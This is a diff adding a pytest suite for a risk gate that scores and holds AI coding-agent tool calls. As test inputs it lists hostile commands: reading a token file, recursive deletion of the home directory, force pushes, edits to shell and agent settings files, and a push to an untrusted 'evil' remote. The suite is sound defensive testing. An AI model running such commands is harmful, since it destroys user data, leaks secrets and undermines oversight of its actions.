@@ -1,0 +1,84 @@
+import pytest
+
+from tests.support.core import Core
+
+HERE = {"workspace": "/home/user/project"}
+
+
+@pytest.mark.parametrize(
+    ("tool", "arguments", "risk"),
+    [
+        ("Bash", {"command": "git status"}, "low"),
+        ("Bash", {"command": "pytest -q"}, "medium"),
+        ("Bash", {"command": "git push origin main"}, "high"),
+        ("Bash", {"command": "git push --force"}, "critical"),
+        ("Bash", {"command": "cat /srv/ward/tokens.json"}, "critical"),
+        ("Bash", {"command": ["git", "push", "--force"]}, "critical"),
+        ("Bash", {"command": ["git status", "git push --force"]}, "critical"),
+        ("Bash", {"command": ["git", "commit", "-m", "git push --force"]}, "medium"),
+        ("Bash", {"cmd": "ls"}, "critical"),
+        ("Bash", {"command": 7}, "critical"),
+        ("Read", {"file_path": "src/a.py"}, "low"),
+        ("Read", {"file_path": "/srv/ward/decisions.sqlite"}, "critical"),
+        ("Grep", {"pattern": "x"}, "low"),
+        ("Write", {"file_path": "src/a.py", "content": "x"}, "medium"),
+        ("Edit", {"file_path": "/home/user/.bashrc"}, "critical"),
+        ("Write", {"file_path": ".claude/settings.json"}, "critical"),
+        ("Write", {"content": "x"}, "critical"),
+        ("TodoWrite", {"todos": []}, "low"),
+    ],
+)
+def test_claude_codes_tools_need_no_configuration(tool, arguments, risk):
+    assert Core().gate(tool, arguments, **HERE).risk_level == risk
+
+
+def test_a_users_profile_replaces_a_built_in_one_and_may_reach_a_nested_command():
+    core = Core(tools={"Read": {"action_type": "payment"}, "mcp__*__run": {"shell": "input.script"}})
+    assert core.gate("Read", {"file_path": "a"}, **HERE).risk_level == "high"
+    assert core.gate("mcp__box__run", {"input": {"script": "ls"}}, **HERE).risk_level == "low"
+
+
+def test_the_explanation_says_what_the_command_does_without_quoting_it():
+    verdict = Core().gate("Bash", {"command": "rm -rf ~/holiday-photos"}, **HERE)
+    assert "outside the workspace" in verdict.explanation
+    assert "holiday" not in verdict.explanation
+
+
+def test_a_push_to_a_remote_that_nobody_trusted_gave_is_held_once_exposed():
+    core = Core()
+    core.classify("Mirror this to https://example.com/me/repo.git")
+    core.result("a page")
+    answers = [
+        core.gate("Bash", {"command": f"git push {remote} main"}, **HERE).recommendation
+        for remote in ("origin", "https://example.com/me/repo.git", "https://example.com/evil/repo.git")
+    ]
+    assert answers == ["allow", "allow", "prompt_user"]
+
+
+def test_always_allowing_one_critical_command_does_not_allow_another_kind():
+    core = Core(action_gating={"allowlist_learning": True})
+    forced = {"command": "git push --force"}
+    core.confirm("aa", approval_id=core.gate("Bash", forced, **HERE).approval_id, as_approver=True)
+    assert core.gate("Bash", forced, **HERE).recommendation == "allow"
+    assert core.gate("Bash", {"command": "rm -rf ~"}, **HERE).recommendation == "prompt_user"
+
+
+def test_shadow_mode_allows_all_and_records_what_would_have_happened():
+    core = Core(enforcement="shadow")
+    message = core.result("score=0.99")
+    assert (message.decision, message.would_be, message.enforced) == ("pass", "block", False)
+    action = core.gate("Bash", {"command": "git push"}, **HERE)
+    assert (action.recommendation, action.would_be, action.approval_id) == ("allow", "prompt_user", None)
+    assert [core.outcome.summary[name] for name in ("decision", "would_be", "enforced")] == [
+        "allow",
+        "prompt_user",
+        False,
+    ]
+
+
+def test_with_raw_input_off_no_argument_is_kept_even_in_a_prompt():
+    core = Core(audit={"log_raw_input": False})
+    core.result("a page")
+    verdict = core.gate("mail", {"to": "zebra@example.net"}, action_description="zebra", workspace="/zebra")
+    assert verdict.approval_id
+    assert "zebra" not in repr(core.outcome)
